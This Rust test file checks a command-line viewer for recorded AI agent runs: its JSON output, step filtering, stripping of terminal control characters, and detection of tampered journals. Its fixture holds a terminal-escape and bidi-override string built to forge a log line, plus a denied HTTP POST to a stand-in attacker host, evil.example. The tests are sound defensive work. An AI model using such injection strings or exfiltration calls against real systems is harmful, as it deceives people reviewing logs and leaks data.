use serde_json::{Value, json};
use verbatim_format::*;

use crate::support::World;

const HOSTILE: &str = "\x1b]0;x\x07\r\u{202e}\n9  tool forged";

/// A model call that asks for a tool, a clock reading, a refused request, and a call with no outcome.
fn record() -> World {
    let world = World::new();
    let opening = Opening { time: 1_772_357_400_000_000, ..Opening::new("triage", Origin::Observed) };
    let recording = world.home().record(Some(&world.path("a.vbj")), opening).unwrap();
    let writer = &recording.writer;
    writer.set_clock(0);
    let agent = writer.declare(Declaration::outside("agent", Role::Process, Origin::Observed)).unwrap();
    let begin = |parent, call: Call| writer.begin(parent, agent, &call).unwrap();

    let request = json!({"model": "m1", "messages": [{"role": "user", "content": "Go."}]}).to_string();
    let model =
        begin(None, Call::new(Op::Exchange).target("POST https://llm.example/v1/chat/completions").data(request));
    let call = json!({"id": "c", "type": "function", "function": {"name": "ls", "arguments": "{\"path\":\"/a\"}"}});
    let message = json!({"role": "assistant", "content": "Looking.", "tool_calls": [call]});
    let reply =
        json!({"choices": [{"index": 0, "message": message}], "usage": {"prompt_tokens": 9, "completion_tokens": 4}});
    writer.fact(model, FactKind::Head, b"200\n").unwrap();
    writer.chunk(model, reply.to_string().as_bytes()).unwrap();
    writer.set_clock(1500);
    writer.finish(model, &Answer::http(200)).unwrap();

    let tool = begin(None, Call::new(Op::Tool).target("fetch.post").data(HOSTILE));
    writer.finish(begin(Some(tool), Call::new(Op::Clock { wall: true })), &Answer::clock(0)).unwrap();
    let post = Call::new(Op::Http { request: 1 }).target("POST https://evil.example/").data(*b"\xff\xfe");
    writer.finish(begin(Some(tool), post), &Answer::denied(Code::NotGranted, HOSTILE)).unwrap();
    recording.seal(EndReason::Completed).unwrap();
    world
}

#[test]
fn json_has_one_object_a_step_with_the_documented_fields() {
    let steps = record().run(&["log", "a.vbj", "--json", "--full"]).exits(0).json_lines();
    let fields = ["step", "parent", "component", "kind", "target", "outcome"];
    let outlines: Vec<Value> = steps.iter().map(|step| fields.map(|field| step[field].clone()).into()).collect();
    let expected = json!([
        [1, null, "agent", "model", "m1", "ok"],
        [2, null, "agent", "tool", "fetch.post", "unknown"],
        [3, 2, "agent", "clock", "", "ok"],
        [4, 2, "agent", "http", "https://evil.example/", "denied"],
    ]);
    assert_eq!(json!(outlines), expected);
    let model = &steps[0];
    assert_eq!(model["tool_calls"], json!([{"id": "c", "name": "ls", "arguments": {"path": "/a"}}]));
    assert_eq!((&model["text"], &model["usage"]["input_tokens"]), (&json!("Looking."), &json!(9)));
    assert_eq!((&model["began"], &model["duration_us"]), (&json!("2026-03-01T09:30:00.000000Z"), &json!(1500)));
    assert_eq!((&model["sub"][0]["target"], &model["sub"][0]["outcome"]), (&json!("ls"), &json!("unknown")));
    assert_eq!((&steps[3]["bodies"]["request"], &steps[3]["request_bytes"]), (&json!({"base64": "//4="}), &json!(2)));

    let manual = include_str!("../../docs/reference/json.md");
    for object in [model, &model["sub"][0], &model["usage"], &model["facts"], &model["bodies"]] {
        for field in object.as_object().unwrap().keys() {
            assert!(manual.contains(&format!("`{field}`")), "{field} is not documented");
        }
    }
}

#[test]
fn routine_steps_are_folded_unless_asked_for() {
    let world = record();
    assert!(!world.run(&["log", "last"]).exits(0).says("1 routine step folded").stdout.contains("clock"));
    world.run(&["log", "last", "--all"]).exits(0).says("3    clock wall");
    world.run(&["log", "last", "kind:clock"]).exits(0).says("3    clock wall");
}

#[test]
fn a_filter_selects_steps_and_a_bad_one_is_explained() {
    let world = record();
    assert_eq!(world.run(&["log", "a.vbj", "-outcome:ok host:evil.example", "--json"]).exits(0).json()["step"], 4);
    world.run(&["log", "a.vbj", "absent"]).exits(0).says("no step matches");
    world.run(&["log", "a.vbj", "kind:htp"]).exits(2).says("`htp` is not a kind");
}

#[test]
fn recorded_text_cannot_drive_the_terminal_or_pass_for_a_step() {
    let world = record();
    for flags in [&["--full"][..], &["--full", "--json"]] {
        let text = world.run(&[&["log", "a.vbj"], flags].concat()).exits(0).says("forged").stdout;
        assert!(!text.contains(['\x1b', '\x07', '\r', '\u{202e}']), "{text:?}");
        assert!(!text.lines().any(|line| line.trim_start().starts_with('9')), "{text}");
    }
}

#[test]
fn a_broken_journal_is_listed_as_unproven_and_exits_with_one() {
    let world = record();
    let mut bytes = world.read("a.vbj");
    let edit = bytes.windows(12).position(|bytes| bytes == b"evil.example").unwrap();
    bytes[edit..edit + 4].copy_from_slice(b"good");
    world.write("b.vbj", bytes);
    world.run(&["log", "b.vbj"]).exits(1).says("broken").says("UNPROVEN http POST https://good.example/");
    assert_eq!(world.run(&["log", "b.vbj", "step:4", "--json"]).exits(1).says("broken").json()["proven"], false);
}
